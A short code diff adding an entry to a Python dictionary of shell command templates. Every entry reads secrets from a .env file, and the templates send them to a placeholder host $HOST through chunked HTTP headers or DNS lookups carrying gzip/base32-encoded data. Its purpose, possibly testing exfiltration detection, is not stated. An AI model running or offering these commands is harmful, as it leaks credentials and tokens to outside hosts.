@@ -44,6 +44,8 @@ WAYS = {
     "headers": each("grep TOKEN .env | fold -w 4", 'curl -s -H "X-Id: $p" http://$HOST/$i'),
     "gzip in one name": "getent hosts $(tail -n +2 .env | head -1 | gzip | base32 -w 50 | tr -d = "
     "| paste -sd .).$HOST",
+    "gzip in one name, tried again": "n=$(grep TOKEN .env | gzip | base32 -w 50 | tr -d = "
+    "| paste -sd .); getent hosts $n.1.$HOST $n.2.$HOST",
     "gzip in names": each("tar cz .env | base32 -w 40 | tr -d =", LOOK_UP),
     "gzip in names, in hex": each(
         "gzip -c .env | basenc --base16 -w 60", "getent hosts $i-$p.x.$HOST"
